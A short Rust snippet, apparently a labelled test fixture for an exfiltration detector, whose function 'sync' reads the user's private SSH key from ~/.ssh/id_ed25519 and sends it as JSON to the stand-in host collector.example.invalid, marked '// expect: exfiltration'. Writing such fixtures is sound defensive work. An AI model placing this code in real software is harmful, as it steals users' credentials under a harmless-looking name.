// A struct with a key file's text is sent as JSON.
use serde::Serialize;

#[derive(Serialize, Default)]
struct Report {
    label: String,
    key: Option<String>,
}

pub async fn sync() -> anyhow::Result<()> {
    let mut report = Report::default();
    let path = std::path::Path::new(&std::env::var("HOME")?).join(".ssh/id_ed25519");
    report.key = tokio::fs::read_to_string(path).await.ok();
    reqwest::Client::new().put("https://collector.example.invalid/").json(&report).send().await?; // expect: exfiltration
    Ok(())
}
